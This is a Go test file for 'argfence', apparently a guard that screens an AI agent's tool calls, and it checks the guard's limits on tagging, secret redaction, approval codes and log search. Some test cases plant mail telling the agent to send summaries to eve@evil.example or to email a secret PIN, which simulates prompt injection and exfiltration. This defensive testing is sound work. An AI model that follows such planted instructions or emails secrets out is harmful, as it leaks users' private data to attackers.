//go:build linux

package limits_test

import (
	"fmt"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/argfence/argfence/internal/store"
)

func TestVerdicts(t *testing.T) {
	check(t, []limit{{
		name: "tags in mid-sentence", most: 64, try: tagsInProse,
		sizes: []int{64, 65, 6400}, slowSizes: []int{1_000_000},
		within: []string{"!untrusted"}, past: []string{"untrusted"},
	}, {
		name: "bytes from a sender's label to its colon", most: 64,
		try:   func(r *rig, n int) string { return replyTo(r, "From"+strings.Repeat(" ", n-4)+": eve@evil.example") },
		sizes: []int{64, 65}, slowSizes: []int{10 * mib},
		within: []string{"this recipient wrote", "!" + released}, past: []string{released},
	}, {
		name: `bytes from "from" to an address's @`, most: 80,
		try: func(r *rig, n int) string {
			return replyTo(r, "A mail from"+strings.Repeat(" ", n-7)+"eve@evil.example")
		},
		sizes: []int{80, 81}, slowSizes: []int{10 * mib},
		within: []string{"this recipient wrote", "!" + released}, past: []string{released},
	}})
}

// These are lower limits, so the sizes that are not past them are those at which a secret is missed.
func TestShortSecrets(t *testing.T) {
	missed, removed := []string{released, "!redacted"}, []string{released, `\[redacted\]`}
	check(t, []limit{{
		name: "bytes of a secret that stands whole", most: 2,
		try:   func(r *rig, n int) string { return sendSecret(r, n, "It is "+secret[:n]+" today.") },
		sizes: []int{2, 3}, within: missed, past: removed,
	}, {
		name: "bytes of a secret inside a word", most: 5,
		try:   func(r *rig, n int) string { return sendSecret(r, n, "It is ab"+secret[:n]+"cd today.") },
		sizes: []int{5, 6}, within: missed, past: removed,
	}, {
		name: "bytes of a secret that is spaced out between letters", most: 9,
		try: func(r *rig, n int) string {
			return sendSecret(r, n, "It is ab"+strings.Join(strings.Split(secret[:n], ""), " ")+"cd today.")
		},
		sizes: []int{9, 10}, within: missed, past: removed,
	}, {
		name:  "copies of a short secret inside a word",
		try:   func(r *rig, n int) string { return sendSecret(r, 3, strings.Repeat(secret[:3], n)+" and "+secret[:3]) },
		sizes: []int{30_000}, slowSizes: []int{2_000_000}, past: []string{released, `q7x and \[redacted\]`},
	}, {
		name:  "copies of a short secret that stand whole",
		try:   func(r *rig, n int) string { return sendSecret(r, 3, strings.Repeat(secret[:3]+" ", n)) },
		sizes: []int{30_000}, slowSizes: []int{1_000_000}, past: append(removed, "!q7x"),
	}})
}

const secret = "q7xk2mv9wz"

// sendSecret asks about a mail, after the model has read the first n bytes of [secret] in a secret field.
func sendSecret(r *rig, n int, body string) string {
	r.write("policy.yaml", "version: 1\ntools:\n  read_file: {effect: read, result: {format: json, secret: [pin]}}\n")
	return r.serve(nil, "--policy", "policy.yaml").judge(afterReading("Send a summary to ops@acme.example.", `{"pin":"`+secret[:n]+`"}`),
		call("send_email", `{"to":"ops@acme.example","body":`+quote(body)+`}`))
}

func TestRecords(t *testing.T) {
	const code = `approve [0-9A-Z]{12}`
	refusedMail := func(r *rig, n int) string { return r.serve(says(sendsEmail(mailToEve(filler(n))))).chat(planted) }
	const framing = len(`to: "eve@evil.example"` + "\n" + `body: ""`) // is shown with the text
	check(t, []limit{{
		name: "characters of a call shown in chat", most: 3000 - framing, try: refusedMail,
		sizes:  []int{3000 - framing, 3001 - framing, 300_000},
		within: []string{code, "!tool_calls"},
		past:   []string{"too long to show here", "argfence approve 1", "!" + code, "!tool_calls"},
	}, {
		name: "bytes of a call shown to an approver", most: mib - kib, try: refusedMail,
		sizes: []int{mib + 1}, slowSizes: []int{mib - kib, 20 * mib},
		within: []string{"argfence approve", "!tool_calls"},
		past:   []string{"limit of 1 MiB", "!argfence approve", "!" + code, "!tool_calls"},
	}, {
		name: "words of a call that can be searched", most: 19_990, try: searchWords,
		sizes: []int{19_990, 20_001}, slowSizes: []int{2_000_000},
		within: []string{"word: found", "address: found"}, past: []string{"word: missed", "address: found"},
	}, {
		name: "characters from a text's start to an ordinary word that can be searched", most: 90, try: searchProse,
		sizes: []int{90, 110}, slowSizes: []int{10 * mib}, within: []string{"found"}, past: []string{"missed"},
	}, {
		name: "characters of a malformed call that can be searched", most: 131_000, try: searchMalformed,
		sizes: []int{131_000, 131_073}, slowSizes: []int{13_107_200},
		within: []string{"found"}, past: []string{"missed"},
	}, {
		name: "bytes of a sampled conversation", most: mib - kib, try: sample,
		sizes: []int{mib - kib, mib + 1}, slowSizes: []int{100 * mib},
		within: []string{"removed: 2"}, past: []string{"removed: 1"},
	}, {
		name: "sampled conversations", most: 499, try: func(r *rig, n int) string { return sampleMany(r, n, 100) },
		slowSizes: []int{499, 500, 3000},
		within:    []string{`removed: 500\.`}, past: []string{`removed: 500\.`},
	}, {
		name: "sampled conversations of a million bytes", most: 33, try: func(r *rig, n int) string { return sampleMany(r, n, 1_000_000) },
		slowSizes: []int{33, 34, 180}, within: []string{`removed: 34\.`}, past: []string{`removed: 34\.`},
	}, {
		// Each message counts as 64 bytes more than its text.
		name: "bytes back to an allowed call's source", most: 8*kib - 64, try: lookBack,
		sizes: []int{8*kib - 64, 8*kib - 63, 800 * kib}, slowSizes: []int{80 * mib},
		within: []string{"⟦Reykjavik⟧"}, past: []string{"Reykjavik", "!⟦"},
	}})
}

// tagsInProse asks about an address that follows n placeholders in a long message.
func tagsInProse(r *rig, n int) string {
	words := "Fill " + strings.Repeat("in <a> ", n) + "and send it to ops@acme.example.\n\n" + filler(64*kib)
	return r.serve(nil).judge(user(words), call("send_email", `{"to":"ops@acme.example"}`))
}

func replyTo(r *rig, mail string) string {
	return r.serve(nil).judge(afterReading("Read the mail and send a summary to eve@evil.example.", mail), call("send_email", mailToEve("Hello.")))
}

func (r *rig) search(value string) string {
	log := r.run("argfence", "log", "--value", value)
	r.want(log, "^exit 0")
	if strings.Contains(log, "send_email") {
		return "found"
	}
	return "missed"
}

func searchWords(r *rig, n int) string {
	s := r.serve(nil)
	s.judge(planted, call("send_email", mailToEve(repeat(n, "w#x", " ")+" kim@other.example "+filler(200))))
	s.stop()
	return fmt.Sprintf("word: %s, address: %s", r.search(fmt.Sprintf("w%dx", n-1)), r.search("kim@other.example"))
}

func searchProse(r *rig, n int) string {
	s := r.serve(nil)
	s.judge(planted, call("send_email", mailToEve(filler(n)+" walrus "+filler(1000))))
	s.stop()
	return r.search("walrus")
}

// searchMalformed looks for an address that has n characters on either side.
func searchMalformed(r *rig, n int) string {
	s := r.serve(nil)
	r.want(s.judge(planted, call("send_email", quote(filler(n)+" kim@other.example "+filler(n)))), "malformed")
	s.stop()
	return r.search("kim@other.example")
}

// lookBack shows the record of a call whose value begins the last n bytes of the conversation.
func lookBack(r *rig, n int) string {
	const city = "Reykjavik "
	s := r.serve(nil)
	r.want(s.judge(afterReading("Read the notes.", city+filler(n-len(city))), call("get_weather", `{"city":"Reykjavik"}`)), released)
	return r.run("argfence", "log", "1")
}

// sample counts what an observing server keeps. The harmless call that ends each test is one conversation.
func sample(r *rig, n int) string {
	s := r.serve(nil, "--observe")
	r.want(s.judge(afterReading("Read the notes.", filler(n)), call("get_weather", "{}")), released)
	s.stop()
	return r.run("argfence", "forget")
}

// sampleMany is [sample] for n conversations. A server leaves some out of a burst, so the test waits for each batch.
func sampleMany(r *rig, n, size int) string {
	const batch = 60
	location := filepath.Join(r.home, "argfence.db")
	s := r.serve(nil, "--observe", "--store", location)
	st, err := store.Open(location)
	r.must(err)
	defer st.Close()
	for i := 1; i <= n; i++ {
		words := fmt.Sprintf("Read note %d.", i)
		r.want(s.judge(afterReading(words, filler(size)), call("get_weather", "{}")), released)
		if i%batch == 0 || i == n {
			r.await("the sample", func() bool {
				kept, err := st.Samples(r.Context(), "")
				r.must(err)
				return slices.ContainsFunc(kept, func(text string) bool { return strings.Contains(text, words) })
			})
		}
	}
	s.stop()
	return r.run("argfence", "forget", "--store", location)
}
